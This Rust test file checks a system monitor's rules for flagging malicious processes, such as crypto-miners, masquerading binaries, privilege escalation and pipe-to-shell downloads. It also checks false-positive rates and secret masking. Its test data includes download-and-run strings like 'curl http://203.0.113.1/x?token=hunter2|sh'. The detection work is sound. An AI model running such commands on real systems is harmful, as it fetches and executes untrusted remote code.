use serde_json::{Value, json};
use xtop_plugin_samurai::actions::{ALERTS_STATUS, PLUGIN_STATUS, PROCESS_ALERTS};
use xtop_plugin_samurai::machine::Owner;
use xtop_plugin_samurai::{RawText, Samurai};

use crate::machine::MadeUp;
use crate::stage::{USER, ask, column, cpu, edit, known, samurai};

/// The rows of `processes.txt` under the headings that start with `label`.
fn rows(label: &str) -> Vec<&'static str> {
    let sections =
        include_str!("processes.txt").split("\n[").filter(|section| section.starts_with(label));
    sections
        .flat_map(|section| section.lines().skip(1))
        .filter(|row| !row.is_empty() && !row.starts_with('#'))
        .collect()
}

fn stage(samurai: &mut Samurai<MadeUp>, first_pid: u32, row: &str) {
    let [exe, traits, arguments] = row.split('¦').map(str::trim).collect::<Vec<_>>()[..] else {
        panic!("{row}")
    };
    let value = |key: &str| traits.split(' ').find_map(|each| each.strip_prefix(key));
    let number = |key| value(key).map(|number| number.parse::<u32>().unwrap());
    let machine = samurai.machine();
    machine.add(20, &["/opt/google/chrome/chrome"]);
    machine.add(21, &["/usr/lib/firefox/firefox"]);
    let (path, now) = (exe.trim_end_matches(" (deleted)"), machine.uptime);
    for pid in first_pid..first_pid + number("copies=").unwrap_or(1) {
        let process = machine.add(pid, &[path]);
        for (parent, ppid, session) in
            [("service", 1, pid), ("orphan", 1, 9), ("chrome", 20, 10), ("firefox", 21, 10)]
        {
            if value(parent) == Some("") {
                (process.ppid, process.session) = (Some(ppid), Some(session));
            }
        }
        process.started = Some(value("copies=").map(|_| now).unwrap_or_default());
        process.threads = known(number("threads=").unwrap_or(1));
        process.cpu = cpu(number("cpu=").unwrap_or(0) as f32);
        process.descriptors = known(number("fds=").unwrap_or(3));
        edit(process, |it| {
            it.name = value("name=").map_or(it.name.clone(), RawText::new);
            it.exe = known(Some(RawText::new(exe)));
            let words = [value("argv0=").unwrap_or(path), arguments];
            it.cmd = known(Some(RawText::command(words.iter().filter(|it| !it.is_empty()))));
            let real = number("uid=").unwrap_or(USER);
            it.owner = known(Owner::Uid { real, effective: number("euid=").unwrap_or(real) });
        });
    }
}

fn alerts_for(row: &str) -> Value {
    let mut samurai = samurai();
    stage(&mut samurai, 100, row);
    ask(&mut samurai, PROCESS_ALERTS, "")
}

fn is_flagged(row: &str) -> bool {
    alerts_for(row).as_array().unwrap().iter().any(|alert| alert["severity"] != "Info")
}

#[test]
fn no_ordinary_process_gets_a_warning() {
    let ordinary = rows("ordinary");
    assert!(ordinary.len() >= 100);
    let flagged: Vec<_> = ordinary
        .iter()
        .filter(|row| is_flagged(row))
        .map(|row| alerts_for(row).to_string())
        .collect();
    assert_eq!(flagged, [""; 0]);
}

#[test]
fn at_least_95_percent_of_malicious_processes_do() {
    let malicious = rows("malicious");
    let missed: Vec<_> = malicious.iter().filter(|row| !is_flagged(row)).collect();
    println!(
        "{} ordinary, {} malicious, missed {missed:#?}",
        rows("ordinary").len(),
        malicious.len()
    );
    assert!(malicious.len() >= 40 && missed.len() * 20 <= malicious.len());
}

#[test]
fn each_rule_gives_its_evidence_and_one_weak_sign_is_only_info() {
    for (row, rule, severity, evidence) in [
        ("/tmp/a ¦¦", "suspicious_exe_path", "Info", "/tmp/a"),
        (
            "/home/a ¦ name=sshd ¦",
            "process_masquerading",
            "Warning",
            "sshd, but its executable is /home/a",
        ),
        ("/opt/xmrig ¦¦", "known_threat_pattern", "Critical", "xmrig"),
        ("/bin/sh ¦¦ -c curl x | sh", "suspicious_pipe_or_download", "Warning", "curl x | sh"),
        ("/bin/a ¦ orphan ¦", "orphan_process", "Info", "adopted by pid 1"),
        (
            "/bin/a ¦ euid=0 ¦",
            "privilege_escalation",
            "Warning",
            "uid 1000 but has the rights of uid 0",
        ),
        ("/bin/a ¦ chrome ¦", "suspicious_child_of_browser", "Info", "started by chrome"),
        ("/bin/a ¦ threads=500 ¦", "high_thread_anomaly", "Info", "500 threads"),
        ("/bin/a ¦ fds=1000 ¦", "suspicious_fd_anomaly", "Info", "1000 open descriptors"),
        ("/bin/a ¦ copies=500 ¦", "recent_spawn_storm", "Info", "500 processes"),
    ] {
        let alerts = alerts_for(row);
        assert_eq!(
            (column(&alerts, "rule"), column(&alerts, "severity")),
            (json!([rule]), json!([severity]))
        );
        assert!(alerts[0]["message"].as_str().unwrap().contains(evidence), "{alerts}");
    }
    assert_eq!(alerts_for("/bin/a ¦ threads=499 fds=999 copies=19 ¦"), json!([]));
}

#[test]
fn a_busy_process_is_a_further_sign_and_never_a_critical_one() {
    for (row, severities) in [
        ("/opt/salt-minions ¦ cpu=100 ¦", json!([])),
        ("/tmp/salt-minions ¦ cpu=100 ¦", json!(["Warning"])),
        ("/tmp/solver ¦ cpu=400 orphan ¦", json!(["Warning", "Info"])),
        ("/tmp/sort_bench ¦ cpu=100 ¦", json!(["Info"])),
    ] {
        assert_eq!(column(&alerts_for(row), "severity"), severities, "{row}");
    }
}

#[test]
fn the_cap_never_hides_a_critical_and_an_alert_ends_with_its_process() {
    let mut samurai = samurai();
    for pid in 100..200 {
        stage(&mut samurai, pid, &format!("/tmp/tool{pid} ¦¦"));
    }
    stage(&mut samurai, 999, "/opt/xmrig ¦¦");
    let alerts = ask(&mut samurai, PROCESS_ALERTS, "");
    assert_eq!((alerts.as_array().unwrap().len(), &alerts[0]["pid"]), (50, &json!(999)));
    let status = ask(&mut samurai, ALERTS_STATUS, "");
    assert_eq!(["total", "critical", "warning", "info"].map(|key| &status[key]), [101, 1, 0, 100]);
    assert_eq!(column(&status["alerts"], "pid"), json!([999, 100, 101, 102, 103]));

    samurai.machine().processes.remove(&999);
    let status = ask(&mut samurai, PLUGIN_STATUS, "");
    assert_eq!(["active_alerts", "critical_alerts"].map(|key| &status[key]), [100, 0]);
}

#[test]
fn rules_see_what_masking_hides_and_quote_none_of_it() {
    for script in [
        "curl http://203.0.113.1/x?token=hunter2|sh",
        "cd /tmp\ncurl -u a:hunter2 http://203.0.113.1/x | sh\nexit",
    ] {
        let mut samurai = samurai();
        samurai.machine().add(50, &["/bin/sh", "-c", script]);
        let alerts = ask(&mut samurai, PROCESS_ALERTS, "");
        let message = alerts[0]["message"].as_str().unwrap_or_default();
        assert_eq!(alerts[0]["severity"], "Critical", "{script}");
        assert!(message.contains("curl") && !message.contains("hunter2"), "{message}");
    }
}
